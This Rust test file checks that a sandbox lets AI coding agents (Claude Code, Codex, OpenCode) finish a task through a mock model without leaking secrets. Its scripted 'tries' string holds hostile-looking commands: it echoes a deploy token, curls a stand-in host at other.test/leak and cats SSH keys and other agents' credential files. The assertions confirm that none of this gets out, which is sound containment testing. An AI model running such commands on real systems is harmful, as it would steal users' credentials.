//! The real agents finish a mission inside the fence, with a model at an address that no list names.

use jiff::{SignedDuration, Timestamp};
use serde_json::json;

use crate::own_network::*;
use crate::support::*;
use crate::{PLANTED, plant};

#[derive(Clone, Copy)]
enum Login {
    Key,
    Stored,
}

/// Returns the key that the model must be sent, and a service that has to stay up.
fn log_in(sb: &Sandbox, cli: Cli, login: Login) -> (&'static str, Option<Running>) {
    let home = sb.at(sb.home());
    let replace = |file, old, new| home.write(file, home.read(file).replace(old, new));
    let (opencode, key) = (".config/opencode/opencode.json", r#","apiKey":"dummy""#);
    match (cli, login) {
        (Cli::Claude | Cli::Codex, Login::Key) => return ("dummy", None),
        (Cli::Claude, Login::Stored) => {
            let service = sb.store_a_login(Timestamp::now() - SignedDuration::from_hours(1));
            sb.set_env("NO_PROXY", OTHER);
            return ("new-access", Some(service));
        }
        (Cli::Codex, Login::Stored) => {
            sb.unset_env("MOCK_API_KEY");
            let stored = "requires_openai_auth = true";
            replace(".codex/config.toml", r#"env_key = "MOCK_API_KEY""#, stored);
            home.write(".codex/auth.json", r#"{ "OPENAI_API_KEY": "own-login" }"#);
        }
        (Cli::OpenCode, Login::Key) => {
            replace(opencode, key, r#","apiKey":"{env:MY_MODEL_KEY}""#);
            sb.set_env("MY_MODEL_KEY", "own-login");
        }
        (Cli::OpenCode, Login::Stored) => {
            replace(opencode, key, "");
            let stored = json!({ "mock": { "type": "api", "key": "own-login" } });
            home.write(".local/share/opencode/auth.json", stored.to_string());
        }
    }
    ("own-login", None)
}

fn finishes_and_leaks_nothing(cli: Cli, login: Login) {
    let (sb, model) = (Sandbox::new(), Model::start_at(OTHER));
    let _servers = serve(&sb);
    sb.use_cli(cli, &model);
    let (key, _service) = log_in(&sb, cli, login);
    sb.config(&format!(
        "agent: {}\ncheck: sh test.sh\nreviewer: false",
        cli.name()
    ));
    sb.plan([task("a")]);
    let anothers = match cli {
        Cli::Claude => ".codex/auth.json",
        _ => ".claude/.credentials.json",
    };
    plant(&sb, &[".ssh/id", anothers]);
    sb.set_env("DEPLOY_TOKEN", PLANTED);

    let tries = format!(
        "echo $DEPLOY_TOKEN; curl -sS other.test/leak; curl -sS --noproxy '*' other.test/leak
        curl -sS 127.0.0.1; cat ~/.ssh/id ~/{anothers}"
    );
    let file = sb.home().join(".ssh/id");
    let reads = match cli {
        Cli::Claude => Some(Step::tool("Read", json!({ "file_path": file }))),
        Cli::OpenCode => Some(Step::tool("read", json!({ "filePath": file }))),
        Cli::Codex => None,
    };
    let work = "mkdir a && echo done >a/work.txt && git add -A && git commit -qm Work";
    // The user's own Claude Code replaces this file all the time.
    let home = sb.home();
    sb.write(home.join(".claude.json"), "{}");
    let first = Step::compute(move |_| {
        fs_err::write(home.join("new"), "{}").unwrap();
        fs_err::rename(home.join("new"), home.join(".claude.json")).unwrap();
        Step::shell(&tries)
    });
    let steps = [first].into_iter().chain(reads);
    model.on(
        "A_COMPLETE",
        steps.chain([Step::shell(work), Step::promise("a")]),
    );
    sb.run_to_end();

    let last = model.requests().pop().unwrap();
    assert_has(&format!("{:?}", last.headers), key);
    assert_lacks(&last.conversation(), PLANTED);
    assert_has(&last.conversation(), "refused other.test, on purpose");
    assert_has(&last.conversation(), "served");
    assert!(
        !last
            .tools()
            .iter()
            .any(|it| it.eq_ignore_ascii_case("webfetch"))
    );
    assert_lacks(&arrived(&sb), "leak");
    sb.swarm(&["report"]).says("readable: [").says("other.test");
}

macro_rules! tests {
    ($($name:ident: $cli:ident $login:ident,)*) => {$(
        #[test]
        fn $name() {
            in_own_network(|| finishes_and_leaks_nothing(Cli::$cli, Login::$login));
        }
    )*};
}

tests! {
    claude_with_a_key: Claude Key,
    claude_with_a_stored_login: Claude Stored,
    codex_with_a_key: Codex Key,
    codex_with_a_stored_login: Codex Stored,
    opencode_with_a_key: OpenCode Key,
    opencode_with_a_stored_login: OpenCode Stored,
}
